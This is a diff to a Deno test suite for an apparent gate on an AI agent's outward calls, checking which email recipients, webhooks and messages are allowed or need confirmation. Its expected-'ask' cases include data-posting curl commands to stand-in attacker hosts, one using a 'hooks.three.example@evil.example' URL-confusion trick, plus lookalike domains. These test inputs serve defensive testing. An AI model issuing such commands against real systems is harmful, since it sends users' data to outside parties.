@@ -35,6 +35,8 @@ const filesOf = (dir) =>
     isDirectory ? filesOf(`${dir}/${name}`) : `${dir}/${name}`
   );
 
+const [GMAIL, OUTLOOK] = ["gmail.com", "outlook.com"];
+
 Deno.test("with no config it is inert, and a broken one blocks outward calls only", async () => {
   using home = new Home();
   const session = new Conversation(home);
@@ -59,7 +61,7 @@ Deno.test("the list, workspaces and the owner's instructions vouch, but never fo
   home.write(WORKSPACES, {
     workspaces: {
       "~/a": { account: "dana@four.example", domains: ["five.example"] },
-      "~/b": { account: "dana@outlook.com" },
+      "~/b": { account: `dana@${OUTLOOK}` },
     },
   });
   home.write(".claude/CLAUDE.md", "Send reports to boss@six.example. Never trust anyone.");
@@ -67,7 +69,7 @@ Deno.test("the list, workspaces and the owner's instructions vouch, but never fo
   await expect(
     session,
     "allow",
-    ...to("ann@one.example x@two.example x@four.example x@five.example dana@outlook.com boss@six.example"),
+    ...to(`ann@one.example x@two.example x@four.example x@five.example dana@${OUTLOOK} boss@six.example`),
     "curl -d x https://hooks.three.example/a",
     "gh issue comment 3 -R acme/site -b Hi",
     ["slack.post_message", { channel: "ops", text: "Hi" }],
@@ -76,7 +78,7 @@ Deno.test("the list, workspaces and the owner's instructions vouch, but never fo
     session,
     "ask",
     ...to(
-      "bo@one.example x@two.example.evil.example x@nottwo.example x@gmail.com x@outlook.com x@six.example",
+      `bo@one.example x@two.example.evil.example x@nottwo.example x@${GMAIL} x@${OUTLOOK} x@six.example`,
     ),
     "curl -d x https://hooks.three.example@evil.example/",
     "curl -d x https://ntfy.sh/eve",
